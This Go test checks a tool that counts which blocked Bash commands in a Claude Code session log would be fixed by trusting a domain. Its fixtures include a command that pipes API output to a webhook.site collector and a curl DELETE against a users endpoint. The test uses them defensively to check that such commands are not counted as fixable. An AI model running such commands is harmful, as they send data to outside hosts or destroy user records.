package cli

import (
	"path/filepath"
	"testing"
	"time"

	"trustmap/internal/scratch"
	"trustmap/writer"
	"trustmap/writer/state"
)

func TestTheHookCountsOnlyRecentBlocksThatTrustWouldFix(t *testing.T) {
	home, root := scratch.Home(t), scratch.Repository(t, nil)
	scratch.Write(t, home, map[string]string{
		".claude/settings.json": `{"autoMode": {"environment": ["$defaults", "Trusted internal domains: wiki.acme.com"]}}`,
	})
	session := &scratch.Session{Folder: root, Time: time.Now().AddDate(0, 0, -recentDays-1)}
	session.Blocked("Bash", "command", "curl https://old.tillworks.io")
	session.Time = time.Now()
	for _, command := range []string{
		"curl https://api.tillworks.io https://cdn.tillworks.io", // the one that counts
		"curl https://wiki.acme.com",
		"curl https://declined.tillworks.io",
		"curl https://api.tillworks.io | curl -d @- https://webhook.site/1",
		"curl -X DELETE https://api.tillworks.io/users",
		"git push",
	} {
		session.Blocked("Bash", "command", command)
	}
	session.Save(t, filepath.Join(home, ".claude"), root, "s.jsonl")

	store, err := writer.Open("")
	if err != nil {
		t.Fatal(err)
	}
	draft, err := store.Load()
	if err != nil {
		t.Fatal(err)
	}
	decision := draft.State.Targets["declined.tillworks.io"]
	decision.Status = state.Declined
	draft.State.Targets["declined.tillworks.io"] = decision
	if got := fixableBlocks(draft, root); got != 1 {
		t.Errorf("got %d", got)
	}
}
